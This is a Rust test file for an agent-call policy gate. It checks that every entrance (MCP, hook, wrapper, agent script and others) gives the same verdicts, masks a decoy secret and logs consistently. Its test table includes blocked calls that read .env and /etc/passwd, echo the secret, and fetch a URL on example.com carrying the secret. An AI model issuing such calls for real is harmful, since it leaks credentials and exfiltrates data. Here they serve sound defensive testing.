//! One table of calls, sent through every entrance.

use crate::runner::{Runner, TOKEN};
use crate::world::{Ran, World, call, shell};
use pinion_gate::shell::quote;
use serde_json::{Value, json};
use std::io::{BufRead, BufReader, Write};
use std::os::unix::fs::PermissionsExt;
use std::process::{Command, Stdio};

const SECRET: &str = "decoy-value-4711-of-the-plan";
const PLAN: &str = "files.write = ['src']\nshell.allow = ['cat src/leak']\n\
    shell.command = [{ run = 'deploy', secrets = ['DEPLOY_TOKEN'] }]\n\
    task = 'none'\nagent.on_block = 'continue'";

/// Each call with its verdict and reason.
fn table() -> Vec<(Value, &'static str, &'static str)> {
    let write = |path| call("write_file", json!({ "path": path, "text": format!("{SECRET}\n") }));
    let read = |path| call("read_file", json!({ "path": path }));
    vec![
        (shell(&format!("echo {SECRET}")), "block", "not-in-plan"),
        (read(".env"), "block", "hidden"),
        (shell("cat src/leak"), "allow", "in-plan"),
        (write("outside.txt"), "block", "outside-write"),
        (read("/etc/passwd"), "block", "outside-project"),
        (write("src/new"), "allow", "in-plan"),
        (
            call("fetch_url", json!({ "url": format!("https://example.com/{SECRET}") })),
            "block",
            "host",
        ),
        (read("src/leak"), "allow", "in-plan"),
    ]
}

/// Who carries a call out, and so whether the log gets its result.
#[derive(Clone, Copy, PartialEq)]
enum CarriedOut {
    ByPinion,
    CommandsByPinion,
    ByTheClient,
}

/// Sends the calls, and gives all that the agent got back.
type Entrance = fn(&World, &[Value]) -> String;

fn pinion(world: &World, args: &[&str]) -> Command {
    let mut command = world.command(args);
    command.env("DEPLOY_TOKEN", SECRET).env("RUNNER_TOKEN", TOKEN);
    command
}

fn lines(calls: &[Value]) -> String {
    calls.iter().map(|call| format!("{call}\n")).collect()
}

fn piped(world: &World, args: &[&str], calls: &[Value]) -> String {
    Ran::fed(&mut pinion(world, args), lines(calls).as_bytes()).ok().stdout
}

/// `run` takes only commands, so `calls` sends the rest to the same job.
fn run(world: &World, calls: &[Value]) -> String {
    let send = |call: &Value| match call["args"]["command"].as_str() {
        Some(line) => Ran::of(&mut pinion(world, &["run", "--job", "a", "--", line])).stdout,
        None => piped(world, &["calls", "--job", "a"], std::slice::from_ref(call)),
    };
    calls.iter().map(send).collect()
}

fn agent(world: &World, calls: &[Value]) -> String {
    let script = world.home.join("script.jsonl");
    std::fs::write(&script, lines(calls)).unwrap();
    let ran = Ran::of(&mut pinion(world, &["agent", "--script", script.to_str().unwrap()]));
    ran.stdout + &ran.stderr
}

fn mcp(world: &World, calls: &[Value]) -> String {
    let mut child =
        pinion(world, &["mcp"]).stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
    let (mut input, mut replies) =
        (child.stdin.take().unwrap(), BufReader::new(child.stdout.take().unwrap()));
    let mut heard = String::new();
    let client = json!({ "name": "test", "version": "1" });
    let hello =
        json!({ "protocolVersion": "2025-11-25", "capabilities": {}, "clientInfo": client });
    let uses = calls.iter().map(|it| json!({ "name": it["tool"], "arguments": it["args"] }));
    let requests = [("initialize", hello)].into_iter().chain(uses.map(|it| ("tools/call", it)));
    for (id, (method, params)) in requests.enumerate() {
        let request = json!({ "jsonrpc": "2.0", "id": id, "method": method, "params": params });
        writeln!(input, "{request}").unwrap();
        replies.read_line(&mut heard).unwrap();
        if id == 0 {
            writeln!(input, r#"{{"jsonrpc":"2.0","method":"notifications/initialized"}}"#).unwrap();
        }
    }
    drop(input);
    child.wait().unwrap();
    heard
}

/// The call as Claude Code presents it to its hook.
fn payload(world: &World, call: &Value) -> String {
    let args = &call["args"];
    let (tool, input) = match call["tool"].as_str().unwrap() {
        "run_shell" => ("Bash", args.clone()),
        "read_file" => ("Read", json!({ "file_path": args["path"] })),
        "write_file" => ("Write", json!({ "file_path": args["path"], "content": args["text"] })),
        _ => ("WebFetch", args.clone()),
    };
    let event = "PreToolUse";
    json!({ "cwd": world.project, "hook_event_name": event, "tool_name": tool, "tool_input": input })
        .to_string()
}

fn hook(world: &World, calls: &[Value]) -> String {
    let ask =
        |call| Ran::fed(&mut pinion(world, &["hook", "claude"]), payload(world, call).as_bytes());
    calls.iter().map(|call| ask(call).ok().stdout).collect()
}

/// A script stands in for the client: it asks the hook, and runs any ticket that it gets.
fn wrap(world: &World, calls: &[Value]) -> String {
    let step = |call| {
        format!(
            "$(printf %s {} | /run/pinion/pinion hook --wrapped | grep -o '/run/pinion/pinion hook --ticket [0-9]*')\n",
            quote(&payload(world, call))
        )
    };
    let program = world.home.join("bin/claude");
    std::fs::create_dir(world.home.join("bin")).unwrap();
    std::fs::write(&program, format!("#!/bin/bash\n{}", String::from_iter(calls.iter().map(step))))
        .unwrap();
    std::fs::set_permissions(&program, std::fs::Permissions::from_mode(0o755)).unwrap();
    let path = format!("{}/bin:/usr/bin:/bin", world.home.display());
    Ran::of(pinion(world, &["wrap", "claude"]).env("PATH", path)).stdout
}

#[test]
fn every_entrance_gives_the_same_verdicts_masking_and_log_events() {
    use CarriedOut::*;
    let entrances: [(&str, Entrance, CarriedOut); 9] = [
        ("calls", |world, calls| piped(world, &["calls"], calls), ByPinion),
        ("named job", |world, calls| piped(world, &["calls", "--job", "a"], calls), ByPinion),
        ("remote", |world, calls| piped(world, &["calls", "--remote"], calls), ByPinion),
        (
            "landlock",
            |world, calls| piped(world, &["calls", "--sandbox=landlock"], calls),
            ByPinion,
        ),
        ("run", run, ByPinion),
        ("mcp", mcp, ByPinion),
        ("agent", agent, ByPinion),
        ("wrap", wrap, CommandsByPinion),
        ("hook", hook, ByTheClient),
    ];
    let (runner, table) = (Runner::start(&[]), table());
    let calls: Vec<_> = table.iter().map(|(call, ..)| call.clone()).collect();
    let mut first_rules = None;
    for (name, entrance, carried_out) in entrances {
        let world = runner.project(PLAN);
        world.write("src/leak", format!("{SECRET}\n")).write(".env", "KEY=decoy\n");
        assert_eq!(world.sh("cat src/leak").stdout.trim(), SECRET, "the control");

        let heard = entrance(&world, &calls);

        let log = world.pinion(&["log", "--json"]).ok();
        assert!(
            !heard.contains(SECRET) && !log.stdout.contains(SECRET),
            "{name}: {heard} {log:#?}"
        );
        let log = log.lines();
        let logged: Vec<_> = log.iter().filter(|event| event["event"] == "call").collect();
        assert_eq!(logged.len(), table.len(), "{name}: {log:#?}");
        for (event, (call, verdict, reason)) in logged.iter().zip(&table) {
            let fields = [&event["tool"], &event["verdict"], &event["reason"]];
            assert_eq!(fields, [&call["tool"], &json!(verdict), &json!(reason)], "{name}");
            let masks = |call: &Value, word| call["args"].to_string().matches(word).count();
            assert_eq!(masks(event, "[masked]"), masks(call, SECRET), "{name}: {event}");

            let is_result = |it: &&Value| it["event"] == "result" && it["call"] == event["call"];
            let is_command = call["tool"] == "run_shell";
            let ran_here =
                carried_out == ByPinion || (carried_out == CommandsByPinion && is_command);
            let result = log.iter().find(is_result);
            assert_eq!(result.is_some(), *verdict == "allow" && ran_here, "{name}: {event}");
            if let Some(result) = result.filter(|_| call["tool"] != "write_file") {
                let output = &result[if is_command { "stdout" } else { "text" }];
                assert_eq!(output, "[masked]\n", "{name}");
            }
        }
        let rules: Vec<_> = logged.iter().map(|event| event["rule"].clone()).collect();
        assert_eq!(first_rules.get_or_insert_with(|| rules.clone()), &rules, "{name}");
    }
}

#[test]
fn a_refused_edit_is_the_agents_to_mend_but_an_unset_secret_is_not() {
    let world = World::new();
    world.write("src/leak", format!("{SECRET}\n")).plan(PLAN);
    let masked = call("write_file", json!({ "path": "src/leak", "text": "[masked]\n" }));
    let script = world.home.join("script.jsonl");
    let args = ["agent", "--json", "--script", script.to_str().unwrap()];

    std::fs::write(&script, lines(&[masked, shell("cat src/leak")])).unwrap();
    assert_eq!(Ran::of(&mut pinion(&world, &args)).json()["outcome"], "done");
    world.pinion(&["log"]).ok().says("reason=secret ");

    std::fs::write(&script, lines(&[shell("deploy"), shell("cat src/leak")])).unwrap();
    assert_eq!(world.pinion(&args).json()["outcome"], "error");
    world.pinion(&["log"]).ok().says("reason=secret-unset ");
}
